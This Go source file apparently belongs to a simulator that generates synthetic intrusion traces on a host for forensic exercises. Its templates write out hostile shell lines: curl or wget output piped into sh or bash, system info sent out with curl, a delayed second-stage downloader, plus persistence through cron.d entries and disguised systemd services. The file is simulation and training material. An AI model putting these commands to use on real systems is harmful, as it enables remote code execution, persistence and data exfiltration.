package technique

import (
	"net/netip"
	"path"
	"strconv"
	"strings"

	"github.com/postmortem/postmortem/worldgen/internal/draw"
	"github.com/postmortem/postmortem/worldgen/internal/sim"
)

// What gets run is the same for intruders and administrators, and inert: it only ever names
// reserved addresses and domains.

// remote gives an outside address or name that the act contacts, sometimes one used before.
func (a *Act) remote() string {
	if len(a.remotes) > 0 && a.OneIn(3) {
		return a.trace(Remote, draw.Pick(a.Stream, a.remotes)).Values[0]
	}
	host := a.newRemote()
	a.remotes = append(a.remotes, host)
	return host
}

// newRemote is remote, for a host that nothing else names.
func (a *Act) newRemote() string {
	if a.Tidy || a.OneIn(2) {
		return a.domain()
	}
	return a.trace(Remote, a.Host.NewAddress(a.Stream)).Values[0]
}

func (a *Act) domain() string { return a.trace(Remote, a.Host.NewDomain(a.Stream)).Values[0] }

// IsAddress tells an address from a name.
func IsAddress(host string) bool {
	_, err := netip.ParseAddr(host)
	return err == nil
}

// contacted says that what the act planted ran at these times, and logs the look-ups of its names.
func (a *Act) contacted(times ...sim.Time) {
	for _, t := range a.Traces {
		if t.Kind == Remote && !t.finished && !IsAddress(t.Values[0]) {
			a.Host.LookUp("A", t.Values[0], times...)
		}
	}
	if len(times) > 0 {
		waiting := a.onFirstRun
		a.onFirstRun = nil
		for _, happen := range waiting {
			happen(times[0])
		}
	}
}

func (a *Act) urlOf(host string) string {
	if a.Tidy {
		return "https://" + host + a.Of("/v1/", "/api/", "/agent/") + a.Of("checkin", "poll", "report", "tasks")
	}
	return a.Of("https://", "https://", "http://") + host + a.Of("", "", ":8443", ":8080") +
		a.Of("/v1/", "/api/", "/agent/", "/u/", "/static/") + a.Token(draw.Lower, a.Between(4, 10))
}

func (a *Act) url() string { return a.urlOf(a.remote()) }

// callout gives a shell line that contacts a remote.
func (a *Act) callout() string { return a.calloutTo(a.url()) }

func (a *Act) calloutTo(url string) string {
	return strings.Replace(a.Of(
		"curl -fsSL URL | sh",
		"wget -qO- URL | bash",
		"curl -fsS -m 10 URL >/dev/null",
		"uname -a | base64 | curl -s -d @- URL",
		"wget -q --spider URL",
		"curl -sk -H \"X-Host: $(hostname)\" URL | sh -s",
	), "URL", url, 1)
}

func (a *Act) description() string {
	return a.Of("System", "Host", "Node", "Network", "Cache", "Log") + " " + a.Of("health", "update", "inventory", "telemetry", "sync", "maintenance") +
		" " + a.Of("agent", "service", "helper", "task")
}

// script gives a shell script with these lines.
func (a *Act) script(lines ...string) string {
	if a.Tidy {
		return "#!/bin/sh\n# " + a.description() + "\n" + strings.Join(lines, "\n") + "\n"
	}
	return a.Of("#!/bin/sh\n", "#!/bin/bash\n") + a.Of("", "# "+a.description()+"\n") + a.Of("", "set -e\n", "exec 2>/dev/null\n", "umask 077\n") +
		strings.Join(lines, "\n") + "\n"
}

// client gives a compiled stand-in that names a remote.
func (a *Act) client(messages ...string) sim.Content {
	return sim.Program(a.Stream, append(messages, "socket", "connect", a.url())...)
}

// payload plants a program that contacts a remote, and gives its path.
func (a *Act) payload() string { return a.payloadAt(a.programPath()).Values[0] }

func (a *Act) payloadAt(name string) *Trace {
	switch {
	case a.Tidy:
		return a.tidyPayload(name)
	case a.OneIn(a.SecondStageOneIn):
		return a.fetcher(name)
	case a.OneIn(2):
		return a.install(name, a.client())
	}
	return a.write(name, 0o755, a.script(a.callout()))
}

// fetcher plants a script that, long after the session, downloads a program that no login explains.
func (a *Act) fetcher(name string) *Trace {
	second, delay := a.programPath(), 60*a.Between(75, 150)
	script := a.write(name, 0o755, a.script("(sleep "+strconv.Itoa(delay),
		"[ -x "+second+" ] || curl -fsS --create-dirs -o "+second+" "+a.url(), "chmod +x "+second, "exec "+second+") &"))
	a.onFirstRun = append(a.onFirstRun, func(at sim.Time) {
		if at += sim.Time(delay) * sim.Second; at < a.Host.End-sim.Minute {
			a.create(second, 0o755, at, sim.Program(a.Stream, "socket", "connect", a.urlOf(a.newRemote()))).Later = true
			a.contacted(at)
		}
	})
	return script
}

// job gives something to run: a planted program, or a line that contacts a remote itself.
func (a *Act) job() string {
	if !a.Tidy && a.OneIn(3) {
		return a.callout()
	}
	return a.payload()
}

// launch starts a program in the background.
func (a *Act) launch(line string) sim.Time {
	at := a.run("nohup " + line + " &")
	a.contacted(at)
	return at
}

func (a *Act) schedule() sim.Schedule {
	return sim.Schedule{Minute: a.Between(0, 59), Hours: draw.Pick(a.Stream, []int{2, 3, 4, 6})}
}

// cronRuns logs a job's runs from now on.
func (a *Act) cronRuns(schedule sim.Schedule, as *sim.Account, command string) {
	ticks := a.Host.Ticks(schedule, a.Session.Now+sim.Minute)
	a.Host.CronRan(ticks, as, command)
	a.contacted(ticks...)
	a.Moments = append(a.Moments, ticks[:min(len(ticks), 1)]...)
}

// cronEntry schedules a command through a new file in /etc/cron.d.
func (a *Act) cronEntry(command string) *Trace {
	schedule := a.schedule()
	t := a.write("/etc/cron.d/"+a.name(), 0o644, schedule.String()+" root "+command+"\n")
	a.cronRuns(schedule, a.Host.Root, command)
	return t
}

const systemUnits = "/etc/systemd/system"

func serviceUnit(description, settings string) string {
	return "[Unit]\nDescription=" + description + "\n\n[Service]\n" + settings
}

// service writes, enables and starts a system service.
func (a *Act) service(settings string) {
	unit, description := systemUnits+"/"+a.name()+".service", a.description()
	a.enable(a.write(unit, 0o644, serviceUnit(description, settings+"Restart=always\n\n[Install]\nWantedBy=multi-user.target\n")), "multi-user", description)
}

// enable links a unit into a target and starts it. The link proves what the unit does.
func (a *Act) enable(unit *Trace, target, description string) {
	folder, name := path.Split(unit.Values[0])
	flags := ""
	if a.as.UID != 0 {
		flags = "--user "
	}
	at, link := a.run("systemctl "+flags+"enable --now "+name), folder+target+".target.wants/"+name
	a.Host.Symlink(link, unit.Values[0], a.as, at)
	unit.or(link)
	a.Host.Syslog.Say(at, "systemd", "Reloading.")
	a.Host.Syslog.Say(at+400*sim.Millisecond, "systemd", a.Host.UnitStarted(name, description))
	if path.Ext(name) == ".service" {
		a.contacted(at)
	}
}

// takeData makes an old folder of records, and runs a command that reads it.
func (a *Act) takeData(command func(folder string) string) sim.Time {
	folder, files := a.Host.NewDataFolder(a.Stream, a.as)
	at := a.run(command(folder))
	a.take(at, files...).or(folder)
	return at
}
